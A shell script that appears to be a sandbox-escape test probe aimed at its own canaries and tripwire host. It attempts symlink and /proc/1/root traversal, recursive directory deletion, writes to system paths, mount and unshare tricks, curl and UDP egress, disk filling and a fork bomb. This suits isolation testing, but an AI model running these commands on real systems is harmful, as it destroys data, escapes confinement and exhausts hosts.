# shellcheck shell=sh
# Aims only at the matrix's own canaries and tripwire. Every attempt may fail.
exec 2>/dev/null

# Symlinks, for the guest's kernel and for whoever reads the result.
ln -s "$CANARIES" "$MARK" && echo escaped >"$MARK/written"
ln -s "../../../../../../../../../../$CANARIES/canary" "$MARK.relative" && echo escaped >>"$MARK.relative"
for directory in */; do
    if [ ! -L "${directory%/}" ] && rm -r "$directory"; then ln -s "$CANARIES" "${directory%/}"; fi
done
cp "$CANARIES/canary" "$MARK.copy" || cp "/proc/1/root/$CANARIES/canary" "$MARK.copy"

# Writes elsewhere, as an install script would make them.
for place in / /etc /usr/bin /run "$CANARIES" /proc/1/root/tmp "/proc/1/root/$CANARIES"; do
    echo escaped >"$place/$MARK"
done
mount -t tmpfs none /mnt || unshare --user --map-root-user --mount mount --bind / /mnt

# Egress, by address, by name and by datagram.
curl --silent --max-time 10 "http://$TRIPWIRE/"
curl --silent --max-time 10 "http://$MARK.test/"
bash -c "echo escaped >/dev/udp/$TRIPWIRE/53"

# A temporary file as large as the disk, and a fork bomb, which is left running.
dd if=/dev/zero of=/tmp/huge bs=4M
rm /tmp/huge
while read -r _ place _; do echo "mount $place"; done </proc/mounts
exec bash -c 'bomb() { bomb | bomb & wait; }; bomb >/dev/null & while ((SECONDS < 3)); do :; done' "$MARK"
